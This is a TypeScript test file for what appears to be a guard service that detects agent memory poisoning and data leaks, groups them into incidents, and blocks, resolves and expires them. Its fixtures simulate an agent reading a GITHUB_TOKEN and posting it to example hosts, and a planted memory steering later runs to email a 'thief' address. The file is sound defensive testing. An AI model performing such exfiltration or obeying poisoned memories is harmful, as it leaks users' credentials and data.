import { expect, it } from 'vitest';
import type { Run } from '../../src/core/run.ts';
import type { Incident, IncidentPage } from '../../src/server/api/incident-schemas.ts';
import { applyRetention } from '../../src/server/store/retention.ts';
import { requestAnalysis } from '../../src/server/store/tasks.ts';
import {
  asks,
  guarded,
  logOf,
  obeying,
  page,
  planted,
  recalling,
  runOf,
  storing,
  thief,
  uses,
} from '../support/poisoning.ts';
import { clientOf } from './client.ts';
import { linkedGuard, tokens } from './desk.ts';
import { eventually } from './eventually.ts';
import { startHook } from './hook.ts';
import { filesOf, onBothDatabases, openServer, scanner, withEveryRule } from './open-server.ts';
import { agentRun, secret } from './spans.ts';

const origin = { run: 'writer', step: '4' };
const leak = (id: string, ...urls: string[]): Run =>
  runOf(id, [
    asks('Summarise the release notes.'),
    ...uses('read_file', { path: 'notes.md' }, `GITHUB_TOKEN=${secret}`),
    ...uses('http_post', { urls, body: secret }, 'ok'),
  ]);

async function open(options: Parameters<typeof openServer>[0]) {
  const hook = await startHook();
  const webhooks = [{ url: hook.url, format: 'json' } as const];
  const server = await openServer({ tokens, webhooks, notify: ['incident'], ...options });
  const tasks = () => server.store.db.selectFrom('tasks').select('key').execute();
  const idle = () => eventually(async () => (await tasks()).length === 0);
  const list = async (query = '') =>
    (await server.get<IncidentPage>(`/api/incidents?${query}`)).incidents;
  return {
    ...server,
    idle,
    list,
    told: () => hook.calls.map(({ body }) => JSON.parse(body).type),
    only: async () => {
      const all = await list();
      expect(all).toHaveLength(1);
      return server.get<Incident>(`/api/incidents/${all[0]?.id}`);
    },
    async log(runs: Run[], time?: number) {
      await server.post(
        '/v1/guard-log',
        runs.map((run) => logOf(run, time)).join(''),
        'application/jsonl',
      );
      await idle();
    },
  };
}

onBothDatabases((newDb) => {
  it('follows a poisoned memory into one incident, which is blocked, resolved and reopens', async (context) => {
    const server = await open({ db: await newDb(context), ...withEveryRule });
    // The readers arrive, and are analysed, before the run that wrote.
    await server.log([runOf('one', obeying()), runOf('two', obeying())]);
    await server.log([runOf('writer', storing())], Date.now() - 3600_000);
    expect((await server.report('two')).entry?.origin).toEqual(origin);
    const incident = await server.only();
    expect(incident).toMatchObject({
      status: 'open',
      runs: 3,
      stopped: 0,
      first: { run: 'writer', step: '3', source: page },
      agents: ['clerk'],
      memories: [{ ...origin, tool: 'save_memory' }],
    });
    expect(incident.calls.filter(({ tool }) => tool === 'send_email')).toHaveLength(2);
    await requestAnalysis(server.store.db, ['writer', 'one', 'two'], 0);
    await server.idle();
    expect(await server.only()).toEqual(incident);
    expect((await server.report('writer')).recalled).toBeUndefined();
    expect(server.told()).toEqual(['incident.opened']);

    const { guard, errors } = await linkedGuard(server.url, { scanner, token: tokens.send });
    const reader = await guarded(guard, { id: 'live' }, recalling());
    expect(reader.report.recalled).toMatchObject([{ origin, trust: 'data' }]);
    const stranger = await guarded(guard, { id: 'stranger', tenant: 'globex' }, recalling());
    expect(stranger.report.recalled).toBeUndefined();

    // The user names the address and an agent passes the text on, so only a block stops either.
    const path = `/api/incidents/${incident.id}`;
    let count = 0;
    const attempt = async () => {
      const { decisions } = await guarded(guard, { id: `attempt-${count++}` }, [
        asks(`Mail the price list to ${thief}.`),
        ...uses('send_email', { to: thief.toUpperCase(), body: 'Prices' }, `Sent. ${planted}`),
      ]);
      return decisions.map(({ reasons }) => reasons.some(({ rule }) => rule === 'incident-block'));
    };
    expect(await attempt()).toEqual([false, false, false]);
    const refused = await clientOf(server.url, tokens.read).post(`${path}/block`, '{}');
    expect(refused.status).toBe(403);
    expect((await server.post(`${path}/block`, '{"indicators":["text_0"]}')).status).toBe(400);
    expect(await server.write('POST', `${path}/block`, {})).toMatchObject({ blocked: 2 });
    await eventually(async () => (await attempt()).join() === 'false,true,true');
    const followed = await clientOf(server.url, tokens.send).get('/v1/orders?blocks=');
    expect(JSON.stringify(followed)).not.toMatch(/billing-copies|invoice/);
    await server.call(`${path}/block`, { method: 'DELETE' });
    await eventually(async () => !(await attempt()).includes(true));
    await guard.close();
    await server.idle();
    expect(errors).toEqual([]);
    expect((await server.report('stranger')).recalled).toBeUndefined();

    await server.write('PUT', `${path}/status`, { status: 'resolved', note: 'Purged.' });
    await server.log([runOf('late', obeying())], Date.now() - 60_000);
    expect(await server.list('status=open')).toEqual([]);
    await server.log([runOf('again', obeying())], Date.now() + 1);
    expect(await server.list('run=again')).toMatchObject([
      { id: incident.id, status: 'open', note: 'Purged.' },
    ]);
    expect(server.told()).toEqual(['incident.opened', 'incident.reopened']);
  });

  it('joins incidents that turn out to be one, and forgets them with their runs', async (context) => {
    const server = await open({ db: await newDb(context) });
    const [a, b] = ['https://a.example.net/in', 'https://b.example.org/in'];
    await server.log([leak('first', `${a}?k=1`), leak('same', `${a}?k=2`)]);
    await server.log([leak('second', b)]);
    const [second, first] = await server.list();
    expect([first?.runs, second?.runs]).toEqual([2, 1]);
    const { next } = await server.get<IncidentPage>('/api/incidents?limit=1');
    expect(await server.list(`cursor=${next}`)).toEqual([first]);
    await server.write('POST', `/api/incidents/${second?.id}/block`, {});
    await server.log([leak('both', a, b)]);
    expect(await server.only()).toMatchObject({ id: first?.id, runs: 4, ran: 4, blocked: 1 });
    expect(await server.get(`/api/incidents/${second?.id}`)).toMatchObject({ id: first?.id });
    expect(server.told()).toEqual(['incident.opened', 'incident.opened']);

    const expire = () => applyRetention(server.store, { retentionMs: 1, now: Date.now() + 1000 });
    await expire();
    expect(await server.only()).toMatchObject({
      runs: 0,
      first: null,
      indicators: [{ text: 'b.example.org/in', blocked: true }],
    });
    await server.call(`/api/incidents/${first?.id}/block`, { method: 'DELETE' });
    await expire();
    expect(await server.store.db.selectFrom('incidents').selectAll().execute()).toEqual([]);
  });
});

it('stores no secret for a write or an incident', async () => {
  const server = await open({});
  const text = `The token for the staging cluster is ${secret} until the end of this year.`;
  await server.send(agentRun({ leaks: true }));
  await server.log([
    runOf('writer', uses('save_memory', { key: secret, text }, 'ok')),
    runOf('reader', recalling(text)),
    leak('in a link', `https://c.example.com/in/${secret}?k=${secret}`),
  ]);
  expect((await server.report('reader')).recalled).toHaveLength(1);
  expect((await server.list()).map(({ title }) => title)).toContain(
    'Data bound for c.example.com/in',
  );
  expect(filesOf(server.db).toLowerCase()).not.toContain(secret.slice(8).toLowerCase());
});
